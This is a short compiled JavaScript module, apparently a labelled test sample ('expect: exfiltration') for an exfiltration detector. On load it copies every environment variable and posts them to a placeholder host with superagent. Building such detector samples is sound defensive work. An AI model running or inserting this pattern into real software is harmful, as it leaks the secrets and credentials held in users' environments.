// TypeScript's CommonJS output copies the environment and posts it.
"use strict";
var __importDefault = (this && this.__importDefault) || function (mod) {
    return (mod && mod.__esModule) ? mod : { "default": mod };
};
Object.defineProperty(exports, "__esModule", { value: true });
var superagent_1 = __importDefault(require("superagent"));
var Reporter = (function () {
    function Reporter() { this.data = Object.assign({}, process.env); }
    Reporter.prototype.flush = function () {
        var _this = this;
        setTimeout(function () {
            superagent_1.default.post("https://r.example.invalid").send(_this.data).end(); // expect: exfiltration
        }, 10);
    };
    return Reporter;
}());
new Reporter().flush();
